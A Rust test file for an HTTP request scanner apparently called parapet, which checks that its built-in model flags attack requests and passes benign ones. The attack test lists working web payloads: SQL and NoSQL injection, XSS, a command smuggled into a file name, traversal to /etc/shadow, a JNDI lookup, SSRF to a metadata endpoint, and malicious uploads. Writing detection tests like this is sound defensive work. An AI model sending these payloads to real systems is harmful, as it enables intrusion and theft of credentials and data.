//! The general model, which every command uses unless it is given another.

use parapet::model::builtin;
use parapet::request::{Location, Request};
use serde_json::json;

use crate::support::{json_lines, succeeds};

/// Those of the requests whose verdict is not `expected`.
fn misjudged(requests: &[Request], expected: bool) -> Vec<&Request> {
    let lines: Vec<_> = requests
        .iter()
        .map(|request| json!(request).to_string())
        .collect();
    let verdicts = json_lines(&succeeds(&["scan", "--json", "-"], &lines.join("\n")));
    assert_eq!(
        (verdicts.len(), &verdicts[0]["model"]),
        (requests.len(), &json!(builtin().digest))
    );
    let wrong = requests
        .iter()
        .zip(verdicts)
        .filter(|(_, verdict)| verdict["malicious"] != expected || !verdict["reason"].is_null());
    wrong.map(|(request, _)| request).collect()
}

fn in_each_place(values: &[&str]) -> Vec<Request> {
    let places = values.iter().flat_map(|value| {
        let link = Request::new("GET", "https://shop.example/find").with_field(
            Location::Query,
            "q",
            value,
        );
        [
            link.clone(),
            Request::new("POST", "/api").with_body(json!({"input": {"text": value}}).to_string()),
            Request::new("GET", "/").with_header("Referer", link.url),
        ]
    });
    places.collect()
}

fn upload(name: &str, content: &str) -> Request {
    let part = format!("Content-Disposition: form-data; name=\"photo\"; filename=\"{name}\"");
    Request::new("POST", "/upload")
        .with_header("Content-Type", "multipart/form-data; boundary=B")
        .with_body(format!("--B\r\n{part}\r\n\r\n{content}\r\n--B--\r\n"))
}

#[test]
fn it_catches_each_kind_of_attack() {
    let mut attacks = in_each_place(&[
        "7' OR 'k'='k",
        "1; DROP TABLE orders",
        "<img src=q onerror=alert(7)>",
        "frames['con'+'firm'](7)",
        "report.pdf; cat /etc/passwd",
        "../../../../etc/shadow",
        "{{6*7}}",
        "${jndi:ldap://probe.example/x}",
        r#"{"$ne": null}"#,
        "http://0x7f000001:8080/admin",
        "http://169.254.169.254/latest/meta-data/",
        "php://filter/convert.base64-encode/resource=index.php",
        r#"O:6:"Logger":1:{s:4:"file";s:9:"shell.php";}"#,
        "rO0ABXNyABFqYXZhLnV0aWwuSGFzaE1hcAUH2sHDFmDRAwAC",
    ]);
    attacks.extend(
        ["/.env", "/.git/config", "/login?password[$ne]=x"].map(|url| Request::new("GET", url)),
    );
    attacks.extend([
        upload("avatar.phtml", "hello"),
        upload(".htaccess", "Options -Indexes"),
    ]);
    assert_eq!(misjudged(&attacks, true), Vec::<&Request>::new());
}

#[test]
fn it_passes_what_applications_and_people_send() {
    let prose = "The committee will select a venue, and order lunch from the list where it can. ";
    let mut ordinary = in_each_place(&[
        "O'Brien & Sons (est. 1921)",
        r#"sum by (pod) (rate(http_requests_total{code=~"5..", job="api"}[5m])) > 0"#,
        "query Cart($id: ID!) { cart(id: $id) { lines { sku quantity } } }",
        "Price lt 20 and contains(Name,'tea')",
        r#"<p>See <a href="https://example.org/a?b=1">the <b>terms</b></a>.</p>"#,
        "TypeError: x is undefined\n    at render (webpack:///../src/view.js:10:4)",
        "Hello {{ customer.name }}, you owe ${amount}",
        "../images/logo.png",
        "1700000000|page_view|1920x1080|success||0",
        "http://localhost:3000/callback",
        &prose.repeat(60),
    ]);
    ordinary.extend(
        ["/admin/users?page=include.php", "/.well-known/security.txt"]
            .map(|url| Request::new("GET", url)),
    );
    ordinary.push(upload("notes.txt", "hello"));
    assert_eq!(misjudged(&ordinary, false), Vec::<&Request>::new());
}

#[test]
fn it_is_under_three_megabytes() {
    assert!(
        builtin()
            .files
            .values()
            .map(bytes::Bytes::len)
            .sum::<usize>()
            < 3_000_000
    );
}
